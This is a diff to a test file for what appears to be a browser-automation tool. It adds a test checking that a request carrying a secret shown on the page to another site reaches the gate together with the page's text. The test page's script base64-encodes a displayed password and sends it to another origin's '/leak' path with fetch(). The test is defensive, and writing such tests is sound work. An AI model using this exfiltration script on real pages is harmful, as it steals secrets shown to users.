@@ -29,9 +29,9 @@ beforeAll(async () => {
     folder,
     downloads: join(folder, "downloads"),
     policy: { scope: [other.origin] },
-    gate(request) {
+    gate(request, source) {
       requests.push(request);
-      return gate(request);
+      return gate(request, source);
     },
   });
 });
@@ -339,4 +339,21 @@ test("an address that cannot be opened is an input error", async () => {
   const open = (url: string) => openLiveWorld({ live: { url }, folder, policy: {}, gate: async () => true });
   await expect(open(closed.origin)).rejects.toThrow(/live\.url.*ECONNREFUSED/);
   await expect(open("file:///notes.txt")).rejects.toThrow("starts with http");
+});
+
+test("a request that takes a shown secret to another site comes with the page's text", async () => {
+  const sources = new Map<string, string[] | undefined>();
+  gate = async ({ url }, source) => {
+    sources.set(
+      new URL(url).pathname,
+      source?.lines.map(({ text }) => text),
+    );
+    return true;
+  };
+  await show(`<p>Password: <b id="secret">Xy7-kite-1234</b></p><script>
+    fetch("${other.origin}/leak?d=" + btoa(secret.textContent));
+    fetch("${other.origin}/count");
+  </script>`);
+  await expect.poll(() => sources.has("/leak") && sources.has("/count"), { timeout: 20_000 }).toBe(true);
+  expect([sources.get("/leak"), sources.get("/count")]).toEqual([["Password: Xy7-kite-1234"], undefined]);
 });
